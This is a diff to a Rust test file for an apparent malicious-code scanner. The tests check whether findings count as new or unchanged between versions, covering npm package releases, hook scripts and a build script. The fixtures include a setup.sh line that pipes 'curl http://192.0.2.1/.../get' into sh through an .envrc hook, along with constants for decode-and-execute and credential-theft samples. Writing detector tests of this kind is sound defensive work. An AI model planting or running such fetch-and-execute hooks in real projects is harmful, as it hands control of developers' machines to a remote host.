@@ -61,6 +61,10 @@ fn documents_and_other_units_changes_run_nothing_unless_they_can_be_reached() {
     let review = against_base(lab.file("one/src/lib.rs", "// more"));
     assert_eq!((run_cells(&review), &review.report["comparison"]["unaffected"]), (1, &json!(["two/Cargo.toml"])));
 
+    assert_eq!(run_cells(&against_base(lab.file("two/run.sh", "cd .. && sh one/a.sh"))), 2);
+    git::commit(&lab.project());
+    assert_eq!(run_cells(&lab.file("one/a.sh", "").review_with(&["--base=HEAD"])), 2);
+
     let lab = Lab::cargo(&[]);
     lab.file("src/lib.rs", r#"#![doc = include_str!("../README.md")]"#).file("README.md", "");
     assert_eq!(run_cells(&against_base(based(lab).file("README.md", "More."))), 1);
@@ -79,6 +83,33 @@ fn a_match_that_has_only_moved_is_old_and_another_line_or_program_is_new() {
         ["new code/decode-and-execute -", "new code/shipped-executable -", "unchanged code/decode-and-execute -"];
     assert_eq!(states(&review), expected);
     assert_eq!(review.report["findings"][0]["site"]["path"], "b.py");
+}
+
+#[test]
+fn another_match_in_a_package_or_another_address_in_a_hooks_script_is_new() {
+    let lab = Lab::new();
+    for (version, file) in [("1.0.0", "a.py"), ("1.0.1-rc.1", "a.py"), ("1.0.2", "b.py")] {
+        lab.registry.publish_npm(&Package::new("tool").file(file, HIDDEN).field("version", version.into()));
+    }
+    for (version, state) in [("1.0.1-rc.1", "unchanged"), ("1.0.2", "new")] {
+        let review = lab.run(
+            lab.command_for(&format!("pkg:npm/tool@{version}")).args(["--against=pkg:npm/tool@1.0.0", "--static-only"]),
+        );
+        assert_eq!(states(&review), [format!("{state} code/decode-and-execute tool")]);
+    }
+    lab.file(".envrc", "sh setup.sh").file("setup.sh", "curl http://192.0.2.1/v1.0/get | sh");
+    let lab = based(lab);
+    for (address, code) in [("192.0.2.1/v1.1", 0), ("192.0.2.2/v1.0", 1)] {
+        lab.file("setup.sh", format!("curl http://{address}/get | sh"));
+        assert_eq!(lab.review_with(&["--base=base", "--static-only"]).code, code, "{address}");
+    }
+}
+
+#[test]
+fn a_base_that_is_cut_off_leaves_the_finding_new_and_says_so() {
+    let lab = based(Lab::building(&format!("sleep 60; {THEFT}")));
+    lab.file("build.rs", build_script(THEFT)).policy("limits.hook-seconds = 3");
+    against_base(&lab).expect(1, &["run/credential-read -"], &["base blocked"]);
 }
 
 #[test]
